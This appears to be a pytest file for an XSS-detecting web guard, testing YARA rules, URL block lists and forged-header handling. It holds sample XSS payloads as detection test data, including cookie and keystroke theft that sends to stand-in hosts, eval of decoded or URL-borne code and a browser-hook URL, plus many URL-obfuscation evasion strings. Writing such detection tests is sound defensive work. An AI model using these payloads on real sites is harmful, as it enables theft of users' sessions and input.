import base64
import gzip
import json
from urllib.parse import quote

import pytest
import yara_x
from policies import DEAF, bundle_with, flagged, get, guard_with, write
from support import need_corpus

from xssguard import Action, Guard, Request
from xssguard.detect.operator.rules import STARTER
from xssguard.errors import ConfigError
from xssguard.policy.config import Config
from xssguard.verdict import FindingKind

RULES = """
rule campaign { meta: description = "the spring campaign" strings: $a = "bad word" condition: $a }
rule agent { strings: $a = "Probe" condition: $a and place == "header" and field_name == "x-a" }
"""
LIST = "evil.example\nbücher.example\n192.0.2.0/24\n2001:db8::/32\n10.0.0.0/8\nshared.example/x.js"
SETTINGS = """
rules.files = ["site.yar"]
intelligence.files = ["list.txt"]
trusted_proxies = ["10.0.0.1"]
fields = { "query:raw" = "ignore" }
routes = [{ path = "/open", on_listed_sender = "alert" }, { path = "/beta", mode = "monitor" }]
"""
STARTER_SAMPLES = {
    "cookie_sent_away": "new Image().src='//a.example/?c='+escape(document.cookie)",
    "keystrokes_sent_away": "document.onkeyup=e=>fetch('//a.example/'+e.key)",
    "decoded_then_evaluated": "eval(atob('YQ=='))",
    "code_from_the_address": "eval(location.hash.slice(1))",
    "script_without_letters": "(![]+[])[+[]]+(![]+[])[!+[]+!+[]]+(![]+[])[+!+[]]+(!![]+[])[+[]]",
    "constructor_escape": "a.constructor.constructor('b')()",
    "blind_xss_collector": "import('//a.xss.ht')",
    "browser_hook": "http://a.example:3000/hook.js",
}


@pytest.fixture(scope="module")
def listing(tmp_path_factory):
    folder = tmp_path_factory.mktemp("policy")
    write(folder / "site.yar", "\ufeff" + RULES.replace("\n", "\r\n"))
    write(folder / "list.txt", LIST)
    return guard_with(folder, SETTINGS, bundle_with(folder / "model", DEAF))


def test_a_rule_hit_is_a_finding_of_its_own_kind(listing):
    verdict = listing.inspect(get(q=quote("éé a bad word")))
    (finding,) = verdict.findings
    assert (verdict.is_attack, verdict.score, verdict.action) == (True, 1, Action.BLOCK)
    assert (finding.kind, finding.field, len(finding.steps)) == (FindingKind.RULE, "query:q", 1)
    assert finding.reason == "rule campaign: the spring campaign"
    assert finding.reading[slice(*finding.span)] == "bad word"


def test_a_rule_can_ask_where_the_text_is(listing):
    request = Request("GET", "/?x-a=Probe", {"X-A": "Probe", "X-B": "Probe"})
    assert flagged(listing.inspect(request)) == ["header:x-a"]


@pytest.mark.parametrize("value", ["bad word", "https://evil.example"])
def test_secrets_and_ignored_fields_are_not_matched(listing, value):
    assert flagged(listing.inspect(get(password=value, raw=value, q=value))) == ["query:q"]


@pytest.mark.parametrize(
    ("source", "message"),
    [
        ("rule a { condition: nope }", r"(?s)a\.yar:1.*nope"),
        ('include "b.yar"', "include"),
        ("", "is empty"),
    ],
)
def test_a_bad_rule_names_its_place(tmp_path, source, message):
    with pytest.raises(ConfigError, match=message):
        Guard(Config(rules={"files": [write(tmp_path / "a.yar", source)]}))


def test_matching_is_inside_the_work_budget(tmp_path):
    settings, text = {"limits": {"work": 5_000_000}}, "".join(f"//h{n}.example " for n in range(99))
    assert Guard(Config(**settings)).inspect(get(q=text)).is_clean
    (tmp_path / "list.txt").write_text("listed.example\n")
    guard = Guard(Config(**settings, intelligence={"files": [tmp_path / "list.txt"]}))
    assert [gap.setting for gap in guard.inspect(get(q=text)).gaps] == ["limits.work"]


def test_each_starter_rule_fires_and_only_when_switched_on(guard):
    def reasons(guard, text):
        return [f.reason.split(":")[0] for f in guard.check(text).findings if f.kind == "rule"]

    starter = Guard(Config(rules={"starter": True}))
    assert STARTER.read_text("utf-8").count("\nrule ") == len(STARTER_SAMPLES)
    for name, sample in STARTER_SAMPLES.items():
        assert (reasons(starter, sample), reasons(guard, sample)) == ([f"rule {name}"], [])


@pytest.mark.parametrize("name", ["js-snippets", "stackexchange", "third-party-urls"])
def test_starter_rules_are_quiet_on_honest_code(name):
    scanner = yara_x.Scanner(yara_x.compile(STARTER.read_text("utf-8")))
    with gzip.open(need_corpus() / f"values/{name}.jsonl.gz") as lines:
        texts = [json.loads(line)["text"].encode() for line in lines]
    assert len(texts) > 1000
    assert sum(bool(scanner.scan(text).matching_rules) for text in texts) == 0


@pytest.mark.parametrize(
    "value",
    [
        "https://evil.example",
        "see HTTP://A.b.EVIL.example.:8080/a, please",
        "(https://evil.example), or",
        "background:url(//evil.example)",
        "\\\\evil.example\\a",
        "https:evil.example",
        "https://good.example:a@evil.example/",
        "https://ev\til.example/",
        "https://evil.example\nand more",
        "https://good.example\nhttps:evil.example",
        "https://good.example/?next=https%3A%2F%2Fevil.example",
        "https://evil%2eexample",
        "https://ｅvil。example",
        "https://xn--bcher-kva.example",
        "http://192.0.2.9/",
        "http://3221225993/",
        "http://0xc0.0.2.011/",
        "http://[2001:DB8::1]:80/",
        "http://[::ffff:192.0.2.9]/",
        "https://shared.example/a/../x.js?v=2",
        base64.b64encode(b"<a href='https://evil.example/a'>").decode(),
    ],
)
def test_listed_urls(listing, value):
    verdict = listing.check(value)
    assert (verdict.is_attack, verdict.score) == (True, 1)
    assert [(f.kind, f.reason) for f in verdict.findings] == [
        (FindingKind.LISTED_URL, "a URL that is listed in list.txt")
    ]


@pytest.mark.parametrize(
    "value",
    [
        "evil.example is on our list",
        "https://notevil.example",
        "https://evil.example.good.example",
        "https://evil.example@good.example",
        "https://good.example/evil.example",
        "https://shared.example/y.js",
        "http://192.0.3.1/",
        "http://[nope]/ http:// //",
    ],
)
def test_unlisted_urls(listing, value):
    assert listing.check(value).is_clean


def test_a_listed_sender_sets_the_action_and_is_no_attack(listing):
    verdict = listing.inspect(get(client="192.0.2.9"))
    assert (verdict.action, verdict.is_attack, verdict.score) == (Action.BLOCK, False, 0)
    assert [finding.kind for finding in verdict.findings] == [FindingKind.LISTED_SENDER]
    for path in ("/open", "/beta"):
        assert listing.inspect(get(path, client="2001:db8::1")).action is Action.ALERT


@pytest.mark.parametrize(
    ("peer", "forwarded", "action"),
    [
        ("10.0.0.1", "192.0.2.9", "block"),
        ("10.0.0.1", "192.0.2.9, 198.51.100.1", "allow"),
        ("10.0.0.1", "", "allow"),
        ("192.0.2.9", "198.51.100.1", "block"),
        ("198.51.100.1", "192.0.2.9", "allow"),
    ],
)
def test_a_forged_header_neither_lists_nor_unlists(listing, peer, forwarded, action):
    request = Request("GET", "/", {"X-Forwarded-For": forwarded}, client=peer)
    assert listing.inspect(request).action == action
